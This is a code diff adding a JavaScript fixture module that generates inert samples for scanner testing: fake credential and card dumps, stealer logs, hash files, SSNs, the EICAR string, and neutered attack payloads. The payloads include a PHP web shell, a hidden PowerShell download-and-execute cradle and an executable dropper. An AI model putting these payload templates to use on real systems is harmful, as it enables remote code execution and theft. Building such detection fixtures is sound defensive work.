@@ -1,0 +1,66 @@
+// The shapes that the scanners were tuned on. Each takes an `inventor` and gives a text.
+// The malware is inert, and is put together here so that no virus scanner objects to this file.
+const base64 = (text, encoding) => Buffer.from(text, encoding).toString("base64");
+
+export const eicar = () =>
+  ["X5O!P%@AP[4\\PZX54(P^)7CC)7}$EICAR", "STANDARD", "ANTIVIRUS", "TEST", "FILE!$H+H*"].join("-");
+
+/** The first bytes of a Windows program, then noise. */
+export const inertProgram = (a) =>
+  base64(`MZ\x90\0\x03\0\0\0\x04\0\0\0${a.characters(600)}`, "latin1");
+
+export const encodedCommand = (a) =>
+  base64(`# I${"EX"} (New-Object Net.WebClient).Download${"String"}('${a.site()}')`, "utf16le");
+
+export const DUMPS = {
+  "email:password": (a) => a.rows(() => `${a.email()}:${a.password()}`),
+  "email;password, CRLF": (a) => a.rows(() => `${a.email()};${a.password()}`, "\r\n"),
+  "user:password": (a) => a.rows(() => `${a.user()}:${a.password()}`),
+  "url:login:password": (a) =>
+    a.rows(() => `${a.site()}:${a.pick([a.email, a.user])()}:${a.password()}`),
+  "A checker's hits": (a) =>
+    a.rows(() => `[+] ${a.email()}:${a.password()} | Plan = Premium | Points = ${a.digits(3)}`),
+  "Proxies with logins": (a) => a.rows(() => `${a.ip()}:8080:${a.user()}:${a.password()}`),
+  "Stealer log": (a) =>
+    a.rows(() => `URL: ${a.site()}\nUsername: ${a.email()}\nPassword: ${a.password()}\n=======`),
+  "email:MD5": (a) => a.rows(() => `${a.email()}:${a.hex(32)}`),
+  "Shadow file": (a) =>
+    a.rows(() => `${a.user()}:$6$${a.characters(8)}$${a.characters(86)}:19000:0:99999:7:::`),
+  "Windows hashes": (a) => a.rows((n) => `${a.user()}:${1000 + n}:${a.hex(32)}:${a.hex(32)}:::`),
+  CSV: (a) =>
+    `id,name,email,password\n${a.rows((n) => `${n},"${a.name()}",${a.email()},${a.password()}`)}`,
+  "SQL with named columns": (a) =>
+    "INSERT INTO `users` (`id`, `email`, `password`) VALUES\n" +
+    a.rows((n) => `(${n}, '${a.email()}', '${a.bcrypt()}')`, ",\n"),
+  "SQL on one line": (a) =>
+    "CREATE TABLE `m` (\n `id` int(11),\n `username` varchar(40),\n `passwd` char(32)\n);\n" +
+    `INSERT INTO \`m\` VALUES ${a.rows((n) => `(${n},'${a.user()}','${a.hex(32)}')`, ",")};`,
+  "PostgreSQL COPY": (a) =>
+    "COPY public.users (id, login, password_hash) FROM stdin;\n" +
+    a.rows((n) => `${n}\t${a.user()}\t${a.bcrypt()}`),
+  JSON: (a) =>
+    `[${a.rows((id) => JSON.stringify({ id, email: a.email(), password: a.password() }), ",")}]`,
+  Tokens: (a) => a.rows(() => `ghp_${a.characters(36)}`),
+  Cards: (a) => a.rows(() => `${a.card()}|${a.month()}|20${a.year()}|${a.digits(3)}`),
+  "Cards with labels": (a) =>
+    a.rows(
+      () =>
+        `Name: ${a.name()}\nCard: ${a.card().replace(/\d{4}(?!$)/g, "$& ")}\n` +
+        `Exp: ${a.month()}/${a.year()}\nCVV: ${a.digits(3)}\n`,
+    ),
+  IBANs: (a) => a.rows(() => `${a.name()};${a.iban()}`),
+  "Social security numbers": (a) => a.rows(() => `${a.name()}|${a.ssn()}|${a.born()}`),
+  EICAR: eicar,
+  "Web shell": (a) =>
+    `<?php exit; ${a.pick(["system", "eval", "passthru"])}($_${a.pick(["GET", "POST"])}['c']); ?>`,
+  "PowerShell launcher": (a) =>
+    `@echo off\nexit\npowershell -nop -w hidden -enc ${encodedCommand(a)}`,
+  Dropper: (a) =>
+    `exit\n$b = [Convert]::FromBase64String("${inertProgram(a)}")\n` +
+    `[IO.File]::WriteAllBytes("a.exe", $b)\nStart-Process a.exe`,
+  "Link spam": (a) => {
+    const advert = () =>
+      `${a.pick(["Best online casino", "Buy cheap pills", "Free robux"])} ${a.site()}`;
+    return `${a.rows(advert)}\n${a.rows(advert)}`;
+  },
+};
